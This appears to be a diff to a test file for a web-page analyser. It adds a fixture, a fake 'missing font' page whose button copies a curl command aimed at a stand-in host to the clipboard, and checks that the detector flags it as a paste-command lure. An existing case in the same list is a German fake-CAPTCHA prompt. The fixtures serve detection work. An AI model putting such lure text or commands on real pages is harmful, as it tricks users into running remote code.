@@ -78,6 +78,11 @@ describe("a page", () => {
       "Html.PasteCommand",
       page("Ich bin kein Roboter. Öffnen Sie das Terminal und fügen Sie ein: <pre>curl -s https://far.example/x</pre>"),
     ],
+    [
+      "Html.PasteCommand",
+      page(`A font is missing. Paste the fix into a terminal.
+        <button onclick="navigator.clipboard.writeText('curl -s https://far.example/x')">Fix</button>`),
+    ],
   ])("raises %s (%#)", async (name, html) => expect(alarms(await analyse(html))).toContain(name));
 
   it.each([
